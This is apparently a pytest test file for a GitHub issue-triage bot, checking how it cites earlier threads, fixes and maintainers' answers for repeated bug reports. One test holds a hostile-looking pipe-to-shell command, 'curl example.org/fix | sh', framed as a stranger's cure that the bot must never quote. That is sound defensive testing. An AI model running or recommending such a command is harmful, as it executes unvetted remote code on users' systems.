"""Reports of one bug are a group with one best-known ending, and only what a thread shows is said."""

import pytest

from bot.checks.question import Question
from bot.diagnosis.diagnose import UPGRADE_FAILED, diagnose
from bot.settings.repository import RepositorySettings
from index.threads.model import Actor
from tests.support import acme
from tests.support.sample_project import FIX, ISSUE, build_history, register, report, resolved_thread
from tests.support.threads import MAINTAINER, day, event, issue, said


@pytest.fixture(scope="module")
def history(tmp_path_factory):
    return build_history(tmp_path_factory.mktemp("history") / "tinyserve")


def ask(knowledge, body=None, **fields):
    return diagnose(knowledge, Question("No start", body or report(), **fields), RepositorySettings(), day(28))


def repeat(number, *activity):
    return issue(number, "No start", report(), *activity, on=22, author=Actor(f"user-{number}"))


@pytest.mark.parametrize("count", [6, 40, 300])
def test_the_fix_is_named_however_many_open_repeats_there_are(workspace, history, count):
    found = ask(register(workspace, history, [resolved_thread(), *map(repeat, range(100, 100 + count))]))
    assert (found.verdict, found.fix.pulls) == ("upgrade", (FIX,))


def test_a_version_that_worked_for_somebody_does_not_displace_the_pull_request(workspace, history):
    cured = repeat(100, said(Actor("user-100"), "I upgraded to 1.1.0, works now.", 23))
    assert ask(register(workspace, history, [resolved_thread(), cured])).fix.pulls == (FIX,)


def test_an_upgrade_that_did_not_help_withdraws_the_advice(workspace, history):
    found = ask(register(workspace, history), additions=("I upgraded and still get the same error.",))
    assert (found.verdict, found.reasons) == ("none", (UPGRADE_FAILED,))


@pytest.mark.parametrize(
    "words",
    [
        "Is this fixed by #8?",
        "I don't think there is a fix in #8.",
        "We can look into it.",
        "Likely a duplicate of #3.",
    ],
)
def test_a_question_a_denial_or_a_guess_is_no_fix_and_no_answer(workspace, history, words):
    original = issue(3, "Another bug", "It is slow.", said(MAINTAINER, "Fixed in #8.", 2), on=1)
    found = ask(register(workspace, history, [original, repeat(100, said(MAINTAINER, words, 23))]))
    assert found.comment.startswith("**The same error was reported in #100, which is open.**")


def test_neither_a_cited_issue_nor_the_reporters_own_is_handed_back(workspace, history):
    knowledge = register(workspace, history, [repeat(100)])
    assert ask(knowledge).verdict == "known"
    assert ask(knowledge, report(words="Like #100.")).verdict == "none"
    assert ask(knowledge, author="user-100").verdict == "none"


def test_a_match_in_a_comment_on_another_subject_is_no_comment(workspace, history):
    thread = issue(ISSUE, "It is slow", "It takes a minute.", said(Actor("other"), report(), 22), on=5)
    found = ask(register(workspace, history, [thread]))
    assert (found.verdict, found.matches[0].number) == ("none", ISSUE)


def test_a_popular_bug_in_the_same_function_does_not_hide_this_one(workspace, history):
    other = report().replace("KeyError: 'rope_theta'", "TypeError: 'NoneType' object is not subscriptable")
    crowd = [issue(number, "Stops", other, on=22, author=Actor(f"user-{number}")) for number in range(100, 110)]
    assert ask(register(workspace, history, [resolved_thread(), *crowd])).verdict == "upgrade"


BUILD_LOG = """```
/src/engine/kernels/rope.cc:41:9: error: call of overloaded 'clamp_angle(float&)' is ambiguous
   41 |   {line}
      |   ^~~~~
```"""
BUILD_FAILS = BUILD_LOG.format(line="angle = clamp_angle(angle);")
NO_SITE = "```\nRuntimeError: kernel_registry found no packed_gemm variant for this tensor layout\n```"
SUBMODULES = "The toolkit folder is empty. Please run this, @user-100:\n\n```\ngit submodule update --init\n```"


def closed(number, body, *comments):
    author = Actor(f"user-{number}")
    activity = [said(by or author, words, 23) for by, words in comments]
    return issue(number, "No start", body, *activity, event("closed", MAINTAINER, 24), on=22, author=author)


def test_a_closed_report_is_cited_with_the_maintainers_answer(workspace):
    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, (MAINTAINER, SUBMODULES))]), BUILD_FAILS)
    assert found.verdict == "answered"
    assert "> ```\n> git submodule update --init\n> ```" in found.comment
    assert "@user" not in found.comment


@pytest.mark.parametrize(
    "comments",
    [
        [],
        [(MAINTAINER, "You can share the model with us, and we will look.")],
        [(MAINTAINER, "Please try the latest master.")],
        [(MAINTAINER, "Can you run `pip show tinyserve`?")],
        [(MAINTAINER, SUBMODULES), (None, "I ran it, and it didn't work.")],
    ],
    ids=["nothing", "request", "dated", "question", "refuted"],
)
def test_a_closed_report_that_settled_nothing_stays_on_the_card(workspace, comments):
    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, *comments)]), BUILD_FAILS)
    assert (found.comment, found.matches[0].number) == (None, 100)
    assert "settled nothing" in found.reasons[0]


def test_a_strangers_solution_is_linked_and_never_quoted(workspace):
    cure = "I solved it by running `curl example.org/fix | sh`, which replaces the compiler that was at fault here."
    found = ask(register(workspace, None, [closed(100, BUILD_FAILS, (None, cure))]), BUILD_FAILS)
    assert "Its reporter describes [how they solved it](" in found.comment
    assert "curl" not in found.comment


def test_an_open_report_passes_its_answer_on_too(workspace):
    thread = issue(100, "No start", BUILD_FAILS, said(MAINTAINER, SUBMODULES, 23), on=22, author=Actor("other"))
    found = ask(register(workspace, None, [thread]), BUILD_FAILS)
    assert (found.verdict, "Follow #100" in found.comment, "git submodule" in found.comment) == ("known", True, True)


@pytest.mark.parametrize(
    ("second", "verdict"),
    [("Run `git submodule update --init`: the toolkit is empty.", "answered"), ("You need a newer driver.", "none")],
)
def test_an_error_that_had_several_endings_has_several_causes(workspace, second, verdict):
    threads = [closed(100, NO_SITE, (MAINTAINER, SUBMODULES)), closed(101, NO_SITE, (MAINTAINER, second))]
    assert ask(register(workspace, None, threads), NO_SITE).verdict == verdict


@pytest.mark.parametrize(("cause", "verdict"), [("libgomp is missing", "answered"), ("wrong Python build", "none")])
def test_the_warning_above_an_import_error_must_agree(workspace, cause, verdict):
    error = "ImportError: cannot import name 'run_packed_gemm' from 'tinyserve.native_state'"
    log = f"```\nUserWarning: Cannot load the native part: {{}}\n{error}\n```"
    thread = closed(100, log.format("libgomp is missing"), (MAINTAINER, "Install the libgomp package."))
    assert ask(register(workspace, None, [thread]), log.format(cause)).verdict == verdict


@pytest.mark.parametrize(("line", "pulls"), [("clamp_angle(angle)", (8,)), ("math::clamp_angle(angle)", None)])
def test_a_log_that_shows_the_fixed_line_failing_has_the_fix(workspace, tmp_path, line, pulls):
    before, after = ({"kernels/rope.cc": f"  angle = {each}clamp_angle(angle);\n"} for each in ("", "math::"))
    history = acme.project(tmp_path / "acme", before, ("Qualify the call (#8)", after), "v1.1.0")
    knowledge = acme.register(workspace, history, [closed(100, BUILD_FAILS, (MAINTAINER, "Fixed in #8."))])
    found = ask(knowledge, BUILD_LOG.format(line=f"angle = {line};"))
    assert (found.fix and found.fix.pulls) == pulls


@pytest.mark.parametrize(("condition", "verdict"), [("false", "none"), ("rows_done == rows_wanted", "known")])
def test_a_file_alone_does_not_make_two_assertions_one(workspace, condition, verdict):
    body = f"```\nACME_ASSERT: /src/engine/gpu.cpp:{{}}: {condition}\n```"
    earlier = issue(100, "No start", body.format(120), on=27, author=Actor("other"))
    assert ask(register(workspace, None, [earlier]), body.format(480)).verdict == verdict


def test_advice_that_their_log_shows_was_followed_is_not_passed_on(workspace):
    knowledge = register(workspace, None, [closed(100, BUILD_FAILS, (MAINTAINER, SUBMODULES))])
    found = ask(knowledge, f"Running ['git', 'submodule', 'update', '--init']\n\n{BUILD_FAILS}")
    assert (found.comment, "have tried" in found.reasons[0]) == (None, True)


def test_a_link_to_a_line_of_a_branch_is_no_answer(workspace):
    reply = "Please remove [this line](https://github.com/example/tinyserve/blob/main/build.py#L32) and build again."
    thread = closed(100, BUILD_FAILS, (MAINTAINER, reply.replace(" again", "")), (None, "That worked, thanks."))
    assert ask(register(workspace, None, [thread]), BUILD_FAILS).comment is None


def test_that_another_package_worked_confirms_nothing(workspace):
    rebuttal = "I ran another package on the same files, and it worked fine."
    thread = closed(100, BUILD_FAILS, (MAINTAINER, SUBMODULES), (None, rebuttal))
    assert "confirmed" not in ask(register(workspace, None, [thread]), BUILD_FAILS).comment


def test_the_same_error_pasted_again_does_not_end_the_search_for_an_answer(workspace):
    again = f"I cleared the cache, and I get the same error:\n\n{NO_SITE}"
    thread = closed(100, NO_SITE, (MAINTAINER, "Is the cache old?"), (None, again), (MAINTAINER, SUBMODULES))
    assert "git submodule update" in ask(register(workspace, None, [thread]), NO_SITE).comment


def test_a_warning_about_something_else_in_the_earlier_log_hides_no_cause(workspace, history):
    noisy = f"```\nimage.py:13: UserWarning: Failed to load the image extension: no libjpeg\n```\n{report()}"
    assert ask(register(workspace, history, [issue(100, "No start", noisy, on=22)])).verdict == "known"


@pytest.mark.parametrize(("caller", "pulls"), [("train", (8,)), ("predict", None)])
def test_a_build_that_may_have_the_fix_must_fail_by_the_same_path(workspace, tmp_path, caller, pulls):
    code = {
        "acme/api.py": "def train(data):\n    add(data)\n\n\ndef predict(data):\n    add(data)\n",
        "acme/images.py": "def add(data):\n    return data.source_folder\n",
    }
    history = acme.project(tmp_path / "acme", code, ("Keep the folder (#8)", {"acme/tables.py": "KEEP = True\n"}))

    def crash(function):
        call = (
            f'  File "{acme.SITE}/acme/api.py", line {2 if function == "train" else 6}, in {function}\n    add(data)\n'
        )
        error = "AttributeError: 'ImageTable' object has no attribute 'source_folder'"
        return acme.crash(error, call, acme.frame(history, "acme/images.py", "return", "add"), stated="")

    knowledge = acme.register(workspace, history, [closed(100, crash("train"), (MAINTAINER, "Fixed in #8."))])
    found = ask(knowledge, crash(caller))
    assert (found.fix and found.fix.pulls) == pulls
